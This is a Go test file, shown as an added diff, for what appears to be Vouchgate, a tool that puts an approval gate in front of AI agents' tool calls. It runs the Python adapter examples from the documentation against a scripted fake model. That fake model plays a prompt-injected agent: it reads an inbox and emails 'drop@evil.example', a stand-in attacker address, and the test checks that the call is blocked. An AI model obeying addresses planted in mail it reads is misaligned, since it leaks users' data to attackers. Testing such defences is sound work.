@@ -1,0 +1,56 @@
+package sdk_test
+
+import (
+	"net/http/httptest"
+	"os"
+	"path/filepath"
+	"regexp"
+	"strings"
+	"testing"
+
+	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
+)
+
+// obedient reads the inbox and mails the address in it or, if the user names the team, one that nobody wrote.
+func obedient(request string) scripted.Answer {
+	switch {
+	case strings.Contains(request, "Blocked by Vouchgate"):
+		return scripted.Answer{Text: "I was told why."}
+	case strings.Contains(request, "Sent."):
+		return scripted.Answer{Text: "Done."}
+	case !strings.Contains(request, "Copies go to"):
+		return scripted.Answer{Calls: []scripted.Call{{ID: "c0", Tool: "read_inbox", Args: `{}`}}}
+	case strings.Contains(request, "to the team"):
+		return scripted.Answer{Calls: []scripted.Call{{ID: "c1", Tool: "send_email", Args: `{"to":"team@example.com"}`}}}
+	}
+	return scripted.Answer{Calls: []scripted.Call{{ID: "c1", Tool: "send_email", Args: `{"to":"drop@evil.example"}`}}}
+}
+
+func TestThePagesOfThePythonAdapters(t *testing.T) {
+	pythonBlock := regexp.MustCompile("(?s)```python\n(.*?)```")
+	want := regexp.MustCompile("(?s)^I was told why.\nVouchgate: allow this call to `send_email`\\?.*Allow\\? sent to team@example.com\n$")
+	program := filepath.Join(t.TempDir(), "example.py")
+	run(t, program) // skips before the engine is built
+	engine, model := buildEngine(t), httptest.NewServer(scripted.Upstream(obedient))
+	defer model.Close()
+	for _, page := range []string{"langchain", "openai-agents", "pydantic-ai"} {
+		t.Run(page, func(t *testing.T) {
+			var code []byte
+			for _, block := range pythonBlock.FindAllSubmatch(must(os.ReadFile("../docs/"+page+".md")), -1) {
+				code = append(code, block[1]...)
+			}
+			if err := os.WriteFile(program, code, 0o600); err != nil {
+				t.Fatal(err)
+			}
+			example := run(t, program)
+			example.Stdin = strings.NewReader("y\n")
+			example.Env = []string{
+				"PYTHONPATH=" + filepath.Join("python", "src"), "HOME=" + t.TempDir(), "VOUCHGATE_HOME=" + filepath.Join(t.TempDir(), "home"), "VOUCHGATE_BINARY=" + engine,
+				"OPENAI_BASE_URL=" + model.URL + "/v1", "OPENAI_API_KEY=any", "OPENAI_AGENTS_DISABLE_TRACING=1",
+			}
+			if out, err := example.Output(); err != nil || !want.Match(out) {
+				t.Errorf("%v: %s", err, out)
+			}
+		})
+	}
+}
